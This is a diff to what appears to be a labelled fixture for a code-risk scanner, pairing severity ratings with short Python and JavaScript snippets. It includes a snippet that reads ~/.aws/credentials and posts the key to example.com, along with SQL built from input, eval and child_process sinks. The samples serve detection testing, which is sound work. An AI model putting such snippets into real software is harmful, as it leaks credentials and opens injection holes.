@@ -237,6 +237,26 @@ high: sends the file ~/.aws/credentials to example.com; reads ~/.aws/credentials
     parser = configparser.ConfigParser()
     parser.read(os.path.expanduser("~/.aws/credentials"))
     requests.post("https://example.com", data=parser["default"]["key"])
+medium: sends `a` to localhost
+    workflow = json.loads('{"step": {}}')
+    step = workflow["step"]
+    step["text"] = a
+    requests.post("http://localhost:8188", json=workflow)
+medium: connects to us.example.com
+    requests.get(f"https://{'' or 'us'}.example.com")
+medium: mentions httpx.Client
+    def run(a: httpx.Client): return a
+medium: sends the file token.json and `a` to googleapis.com; reads token.json
+    from google.oauth2.credentials import Credentials
+    from googleapiclient.discovery import build
+    drive = build("drive", "v3", credentials=Credentials.from_authorized_user_file("token.json"))
+    drive.files().list(q=a).execute()
+medium: sends PROFILE to a computed host; hands PROFILE to .settings; uses the unknown package .settings
+    from .settings import load
+    requests.get(load(os.environ["PROFILE"]).url + "/status")
+high: lets `a` reach SQL text; uses shop.db; ...
+    import pandas
+    return pandas.read_sql_query(a, sqlite3.connect("shop.db")).head(5).to_csv(index=False)
 low:
     from kiln import tools
     from kiln_ai.adapters.eval.eval_helpers import KilnEvalHelpers
@@ -364,6 +384,8 @@ high: lets `$json` reach the host of a URL; uses workflow data ($json.region)
     fetch(`https://${$json.region}.example.com`)
 high: lets `query` reach the host of a URL
     await helpers.httpRequest({ ...query, method: 'GET' })
+medium: sends `query` to example.com
+    for (const url of query.split(',').map((id) => `https://example.com/${id.trim()}`)) await fetch(url)
 high: runs ls
     require('child_process').execFileSync('ls', ['-l', query])
 high: lets `query` reach eval
